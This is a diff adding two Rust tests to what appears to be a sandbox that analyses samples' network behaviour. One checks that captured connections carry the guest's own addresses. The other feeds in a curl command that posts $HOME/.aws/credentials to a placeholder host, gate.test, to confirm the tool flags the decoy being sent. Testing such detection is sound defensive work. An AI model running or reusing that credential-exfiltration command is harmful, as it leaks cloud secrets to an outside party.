@@ -127,3 +127,22 @@ fn a_capture_as_the_input_is_analysed_alike_even_when_cut() {
     cut.assert_gap("corrupt", "cut short");
     assert_eq!(each(&cut.report["items"][0]["network"]["http"], "url"), ["http://plain.test/a"]);
 }
+
+#[test]
+fn long_segments_are_captured_with_the_guests_own_address() {
+    let analysis = analyze_sample("long-posts.py", &[]);
+    assert_eq!(analysis.output(), "200\n200\n");
+    let connections = &analysis.run()["network"]["connections"];
+    assert_eq!(each(connections, "address"), ["2001:db8::7", "203.0.113.7"]);
+    assert!(list(connections).iter().all(|it| list(&analysis.run()["addresses"]).contains(&it["source"])));
+}
+
+#[test]
+fn a_sent_decoy_leads_to_the_request_that_carried_it() {
+    let script = "curl -s http://gate.test/hello --next -s -d @$HOME/.aws/credentials http://gate.test/key --next -s http://gate.test/bye";
+    let analysis = analyze("a.sh", script, &[]);
+    let network = &analysis.run()["network"];
+    assert_eq!(each(&network["connections"], "service").iter().filter(|it| **it == "http").count(), 1);
+    let packet = &find(&analysis.report["findings"], "rule", "decoy-sent")["evidence"][0]["packet"];
+    assert_eq!(&find(&network["http"], "url", "http://gate.test/key")["packet"], packet);
+}
